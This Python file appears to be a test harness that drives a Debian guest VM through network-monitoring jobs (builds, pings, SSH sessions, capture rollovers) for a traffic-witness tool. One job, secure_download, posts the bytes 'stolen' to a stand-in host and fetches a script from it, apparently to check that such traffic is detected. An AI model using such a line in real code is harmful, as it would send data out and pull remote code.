"""What the Debian guest does in each boot. A job is one run, and the guest is paused in between."""
import base64
import gzip
import pathlib

import addresses as at
import machine
import network

JOBS = pathlib.Path(__file__).parent / "jobs"
OPEN_MODES = ("detonation", "internet-runner")
TAKES_SSH = ("ci-runner", "internet-runner")
PROXY = f"export http_proxy=http://{at.BRIDGE}:3128 https_proxy=http://{at.BRIDGE}:3128\n"
ROOTS = "/etc/ssl/certs/ca-certificates.crt"
PUBLIC = "APT=http://apt.example/debian PIP=https://pip.example/simple"
SOURCES = {
    "ci-runner": "APT=https://forge.example/debian PIP=https://forge.example/forge "
                 "REMOTES='https://forge.example/project.git forge.example:/srv/project.git'",
    "controlled": f"{PUBLIC} REMOTES=https://git.example/project.git",
}
ANYWHERE = (f"{PUBLIC} REMOTES='http://git.example/project.git https://git.example/project.git "
            "git.example:/srv/project.git'")
# A connection that is still closing would reach into the next run.
SETTLE = "while ss -Htn state connected exclude time-wait | grep -q .; do sleep 0.2; done"
# A run must see the look-ups behind the addresses that the guest uses in it, as after a boot.
HUSH = "systemctl stop systemd-timesyncd; resolvectl flush-caches"
WAKE = "systemctl start systemd-timesyncd"
SYNCHRONIZE = "until [ -e /run/systemd/timesync/synchronized ]; do sleep 1; done"


def has(bundle, protocol):
    return bool(bundle.fields("frame.number", where=protocol))


class Guest:
    def __init__(self, lab, mode):
        self.lab, self.mode = lab, mode
        self.environment = PROXY * (mode == "controlled")
        network.ip("tuntap add tap0 mode tap", "link set tap0 up master virbr0")
        self.machine = machine.Machine(lab.image, lab.folder, lab.cleanup)

    def start(self, *args, **options):
        self.lab.start("--serial", self.lab.folder / "serial", *args, **options)
        self.machine.tell("cont")

    def stop(self):
        self.machine.tell("stop")
        return self.lab.tw.stop()

    def record(self, job, **options):
        self.start(**options)
        output = getattr(self, job)()
        self.machine.run(HUSH)
        self.lab.keep(job, self.stop(), output)

    def wait_for(self, text):
        def seen():
            self.machine.run("sleep 1")
            return self.lab.has_seen(text)
        network.wait_until(seen, text, machine.PATIENCE)

    def idle(self):
        self.wait_for("debian.pool.ntp.org")
        if self.mode not in (*OPEN_MODES, "simulated"):
            return self.linger()
        return self.machine.run(f"{SYNCHRONIZE}; ip -4 -brief address")

    def stranded(self):
        """With the wrong address it cannot find its resolver, so it never gets to ask a name."""
        self.wait_for('"no_address"')
        return self.linger()

    def linger(self):
        """Being idle is the job: long enough for the guest to give up on a server and try again."""
        return self.machine.run("sleep 12; ip -4 -brief address")

    def record_rollovers(self):
        """Keeps two later bundles of an idle run: one with no frame, and one in which the guest
        asks a time server whose name it had looked up in an earlier bundle."""
        first = len(self.lab.tw.bundles())
        looked_at, found = set(), {}

        def both_found():
            self.machine.run("sleep 1")
            for bundle in self.lab.tw.bundles()[first + 1:]:
                if bundle.id not in looked_at and (bundle.path / "SHA256SUMS.sig").exists():
                    looked_at.add(bundle.id)
                    if not bundle.nic["frames_from_guest"]:
                        found.setdefault("rollover-silent", bundle)
                    elif has(bundle, "ntp") and not has(bundle, "dns"):
                        found.setdefault("rollover-time", bundle)
            return len(found) == 2

        self.start("--rollover", "3s")
        self.machine.run(WAKE)
        network.wait_until(both_found, "two idle bundles", machine.PATIENCE)
        self.machine.run(HUSH)
        self.stop()
        for job, bundle in found.items():
            self.lab.keep(job, bundle.check())

    def record_build_in_parts(self):
        """Keeps every bundle of a build that goes on through many rollovers. Those fall by
        chance, so one more is put between a look-up and the connection that it was for."""
        first = len(self.lab.tw.bundles())
        self.start("--rollover", "2s")
        output = self.build()
        address = self.machine.run(f"{HUSH}; getent ahostsv4 git.example").split()[0]
        self.lab.tw("rollover", "vm")
        self.machine.run(f"""export GIT_SSH_COMMAND='ssh -o HostKeyAlias=git.example'
            git ls-remote {address}:/srv/project.git
            {SETTLE}; {HUSH}""")
        self.stop()
        for number, bundle in enumerate(self.lab.tw.bundles()[first:]):
            self.lab.keep(f"part-{number}", bundle.check(), output)

    def record_open_session(self):
        """Keeps two jobs that one SSH session outlasts. Then it keeps the run after a restart,
        whose rules do not know that session."""
        def ticks():
            return (self.lab.folder / "ssh.log").read_text().count("tick")

        tw = self.lab.tw
        self.start()
        self.accept_ssh()
        self.lab.outside.stay_logged_in()
        tw("rollover", "vm", "--label", "job=1")
        for job in (1, 2):
            before = ticks()
            network.wait_until(lambda: ticks() > before + 2, "the session to go on")
            self.lab.keep(f"session-{job}",
                          tw.bundle(tw("rollover", "vm", "--label", f"job={job + 1}").stdout))
        self.stop()
        self.start()
        self.wait_for(f'"{at.ADMIN}"')
        self.lab.keep("cut", self.stop())

    def accept_ssh(self):
        self.machine.put("/root/.ssh/authorized_keys",
                         self.lab.outside.key.with_suffix(".pub").read_text())

    def ping(self):
        """By its address, and then with the look-ups that ping and other tools make for it."""
        output = self.machine.run(f"ping -c 3 -i 0.3 -W 1 {at.BRIDGE} || true")
        if self.mode != "isolated":  # It has no resolver to ask.
            output += self.machine.run(f"getent hosts {at.BRIDGE} _gateway || true")
        return output

    def announce(self):
        """What QEMU does after a restore or a migration."""
        self.machine.tell("announce-self", initial=50, max=550, rounds=5, step=100)
        return self.machine.run("sleep 2")

    def build(self):
        outside = self.lab.outside
        self.machine.run(WAKE)
        self.machine.put("/root/.ssh/id_ed25519", outside.key.read_text())
        self.accept_ssh()
        self.machine.put("/root/lab.pem", outside.sites.certificate.read_text())
        self.machine.put("/root/build", (JOBS / "build").read_text())
        self.machine.run(f"cat /root/lab.pem >>{ROOTS}")
        command = f"{self.environment}export {SOURCES.get(self.mode, ANYWHERE)}\n"
        if self.mode == "isolated":
            # apt would wait for minutes on a resolver that never answers.
            self.machine.run(f"{command}bash /root/build &>/root/log &")
            self.wait_for("apt.example")
            return self.machine.run("cat /root/log")
        output = self.machine.run(f"{command}bash /root/build")
        if self.mode in TAKES_SSH:
            output += outside.ssh_in("greeting hello from ssh")
        self.machine.run(SETTLE)
        return output

    def trust(self):
        """All that an image needs for inspection."""
        self.machine.put("/root/root.pem", self.lab.tw("ca").stdout)
        return self.machine.run(f"cat /root/root.pem >>{ROOTS}")

    def read_only_remote(self):
        return self.machine.run(f"""cd $(mktemp -d)
            git clone https://shop.example/project.git . && echo cloned
            git -c user.name=Runner -c user.email=runner@git.example commit --allow-empty -m More
            git push || echo refused
            {SETTLE}""")

    def secure_download(self):
        return self.machine.run("""python3 -c 'import urllib.request as r
print(r.urlopen("https://stage.example/next.sh?id=7", b"stolen").read())' """)

    def self_check(self):
        tw = self.lab.tw
        program = base64.b64encode(gzip.compress(
            (tw.program.parent / "tapwitness-selfcheck").read_bytes())).decode()
        self.machine.put("/root/check.b64", program)
        tw("selfcheck", "plan", "vm", "--policy", self.lab.folder / "policy")
        self.machine.put("/root/plan", (tw.state / "plans/vm").read_text())
        return self.machine.run("""cd /root; base64 -d check.b64 | gzip -d >check; chmod +x check
            ./check --timeout 6s --console plan || true""")

    def sample(self):
        self.machine.run(WAKE)
        self.machine.put("/root/sample.py", (JOBS / "sample.py").read_text())
        # Only where frames are dropped does a step wait in vain.
        # The simulation's raw sink never hangs up on the shell.
        patience = {"ci-runner": 2, "isolated": 2, "simulated": 15}.get(self.mode, 120)
        return self.machine.run(f"{self.environment}python3 /root/sample.py {patience}")
